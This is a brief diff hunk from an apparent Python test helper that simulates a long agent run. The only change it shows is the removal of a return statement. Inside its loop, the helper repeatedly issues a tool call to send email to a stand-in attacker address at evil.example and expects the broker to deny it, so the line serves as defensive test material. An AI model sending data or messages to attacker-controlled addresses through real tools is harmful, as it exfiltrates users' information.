@@ -65,4 +65,3 @@ def long_run(path, events, denied_every=50, result="A page of text. " * 20):
                 with suppress(sakshi.Denied):
                     broker.call("send_email", to=f"eve{number}@evil.example")
     run.export(path, disclose="all")
-    return run
